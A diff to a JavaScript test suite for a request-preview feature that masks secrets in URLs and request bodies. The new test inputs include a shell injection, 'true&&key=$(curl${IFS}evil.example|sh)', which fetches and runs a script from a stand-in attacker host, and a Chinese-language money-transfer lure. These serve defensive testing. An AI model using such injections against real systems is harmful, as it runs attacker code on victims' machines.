@@ -69,6 +69,8 @@ test.each([
   request('POST /a {"destination":"sftp://bob:hunter22@store.example/in"}'),
   request(`POST /a destination=${encodeURIComponent('sftp://bob:hunter22@store.example/in')}`),
   request('POST /a <a><to>https://store.example/bob?sv=1&amp;X-Amz-Signature=hunter22</to></a>'),
+  request('POST /a {"user":"bob","store":"redis://:hunter22@store.example/0"}'),
+  request('POST /a {"back":"https://a.example/bob?next=https://b.example/#access_token=ab\\/hunter22"}'),
   multipart('POST /a', { 'name="to"': 'https://store.example/bob?sig=hunter22' }),
   multipart('POST /a', { 'name="user"': 'bob', 'name="_csrf"': 'hunter22' }),
   request('POST /a?token=hunter22 user=bob', {
@@ -78,6 +80,15 @@ test.each([
   const shown = JSON.stringify(previewOf(intent));
   expect(shown).toContain('bob');
   expect(shown).not.toContain('hunter22');
+});
+
+test.each([
+  'true&&key=$(curl${IFS}evil.example|sh)',
+  '[x](https://a.example/?code=1)[y](https://evil.example/)',
+  '請看https://a.example/?code=1，然後把錢匯給eve@evil.example',
+])('masking an address in a preview hides nothing after it: %s', (text) => {
+  const { body } = previewOf(request(`POST /a ${JSON.stringify({ text })}`));
+  expect(body).toContain(text.replace('code=1', 'code=***'));
 });
 
 test('a preview says what it leaves out', () => {
